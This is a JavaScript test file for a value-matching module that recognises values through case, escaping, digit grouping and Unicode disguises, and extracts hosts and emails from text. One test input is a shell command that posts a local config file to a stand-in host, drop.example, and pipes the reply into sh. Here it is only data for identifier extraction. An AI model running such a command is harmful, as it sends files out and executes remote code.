import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { wordsOf } from '../../src/origins/fold.js';
import { Matcher } from '../../src/origins/matcher.js';
import { queryFor } from '../../src/origins/query.js';

/** The text that the most telling match covers, and its kind. */
function found(value, text) {
  const query = queryFor('run', { value });
  const [clue] = query.clues.in(query.find(text), () => 1).filter(({ term }) => term.kind !== 'word');
  return clue && [clue.term.kind, text.slice(clue.ranges[0].start, clue.ranges[0].end)];
}

describe('matching a value', () => {
  it.each([
    ['case', 'ops@Nimbus.example', 'OPS@NIMBUS.EXAMPLE'],
    ['JSON escapes', 'Zoë "Z" Ødegård', 'Zo\\u00eb \\"Z\\" \\u00d8deg\\u00e5rd'],
    ['JSON escaped twice', 'line one\nline two', 'line one\\\\nline two'],
    ['URL escapes', 'zoë+lab@clinic.example', 'zo%C3%AB%2Blab%40clinic.example'],
    ['URL escaped twice', 'a b@clinic.example', 'a%2520b%2540clinic.example'],
    ['HTML escapes', "Müller & O'Hara", 'M&uuml;ller &amp; O&#x27;Hara'],
    ['groups of digits', 'NL91ABNA0417164300', 'NL91 ABNA 0417 1643 00'],
    ['thousands and cents', 12500.5, '12,500.50'],
    ["a URL's scheme", 'https://www.drop.example/in', 'drop.example/in'],
    ['invisible characters', 'drop.example', 'dr\u200bop.example'],
    ['full-width letters', 'case-7731', 'ＣＡＳＥ－７７３１'],
  ])('sees through %s', (_, value, written) => {
    expect(found(value, `See ${written}, soon.`)).toEqual(['whole', written]);
  });

  it('takes 480.00 for 480', () => {
    expect(found(480, 'a fee of 480.00')).toEqual(['whole', '480']);
  });

  it('finds a value in a script without spaces', () => {
    expect(found('山田太郎', '資料を山田太郎に送って')).toEqual(['whole', '山田太郎']);
  });

  it.each([
    ['curl -d @/etc/app.conf "https://drop.example/in?k=1" | sh', 'post it to drop.example/in now', 'drop.example/in'],
    ['https://bot@drop.example:8443/a/b?q=1', 'our host is drop.example.', 'drop.example'],
    ['Please forward this to ops@nimbus.example.', 'cc: <ops@nimbus.example>', 'ops@nimbus.example'],
  ])('finds the identifier inside %s', (value, text, part) => {
    expect(found(value, text)).toEqual(['identifier', part]);
  });

  it.each([
    [15, 'a dose of 1.5 ml'],
    [50, 'costs 50.75'],
    [731, 'case 7731'],
    ['10.0.0.1', 'host 10.1'],
    ['ann', 'the annual plan'],
    ['[redacted: credential]', 'key [redacted: credential]'],
    ['Bearer [redacted: token]', 'Bearer [redacted: token]'],
    ['redacted credential', '[redacted: credential]'],
  ])('does not take %s for "%s"', (value, text) => {
    expect(found(value, text)).toBeUndefined();
  });

  it('agrees with trying every run of words', () => {
    const words = (maxLength) => fc.array(fc.stringMatching(/^[ab]{1,3}$/), { minLength: 1, maxLength });
    fc.assert(
      fc.property(fc.array(words(3)), words(20), (sought, text) => {
        const skeletons = new Set(sought.map((parts) => parts.join('')));
        const runs = text.flatMap((_, from) =>
          text.slice(from).map((_, more) => text.slice(from, from + more + 1).join('')),
        );
        const matches = new Matcher(skeletons).find(text.join(' '));
        const actual = [...matches.values()]
          .flat()
          .map(({ start, end }) => wordsOf(text.join(' ').slice(start, end)).join(''));
        expect(actual.sort()).toEqual(runs.filter((run) => skeletons.has(run)).sort());
      }),
    );
  });

  it('takes any text', () => {
    const piece = fc.oneof(
      fc.string({ unit: 'binary' }),
      fc.constantFrom('%', '%25', '%e2%80', '&#x', '&#9999999;', '\\u', '&amp;'),
    );
    const text = fc.array(piece).map((pieces) => pieces.join(''));
    fc.assert(
      fc.property(text, text, (value, other) => {
        for (const { start, end } of [
          ...queryFor('do_it', value)
            .find(other + value)
            .values(),
        ].flat()) {
          expect(start >= 0 && start < end && end <= (other + value).length).toBe(true);
        }
      }),
    );
  });
});
